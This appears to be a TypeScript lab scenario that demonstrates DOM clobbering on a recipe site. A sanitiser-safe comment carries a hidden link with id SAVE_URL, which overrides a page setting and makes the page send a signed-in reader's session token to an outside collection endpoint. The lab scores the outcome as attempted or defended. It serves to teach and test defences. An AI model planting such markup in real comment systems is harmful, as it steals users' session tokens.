import { collect, signal, type Toy } from '../kit/toy';

// #region attack
// No script, so a sanitiser lets it in. But an element's id also becomes a global variable,
// and a link that is used as a string gives its href.
const comment = (dropBox: string): string =>
  `Made this twice. <b>So good!</b> <a id="SAVE_URL" href="${dropBox}" hidden></a>`;
// #endregion

export const toy: Toy = {
  entry: ({ url }) => url('victim', '/recipe'),
  moves: { save: { ask: 'Save the recipe, as a signed-in reader would.' } },
  sites: {
    victim: {
      'GET /recipe': ({ run, url }) => {
        run.log('Posted a comment with an empty link, whose id is SAVE_URL');
        run.log('A signed-in reader opened the recipe');
        return {
          page: 'recipe',
          slots: { session: run.marker, comment: comment(url('outsider', '/collect')) },
        };
      },
      'POST /save': ({ run, body }) => {
        if (body !== run.marker) return { status: 403, text: 'Not signed in.' };
        run.log("The reader's token went to the recipe site. Nothing came here");
        return { text: 'Saved.' };
      },
      'POST /signal/sent': signal(
        'attempted',
        "The comment's link took the place of a setting, and the page tried to send the session token to it.",
      ),
      'POST /signal/renamed': signal(
        'defended',
        "The sanitiser renamed the comment's id, so the page sent the token to its own server.",
      ),
    },
    outsider: {
      'POST /collect': collect('The session token', (marker) => [`session = ${marker}`]),
    },
  },
};
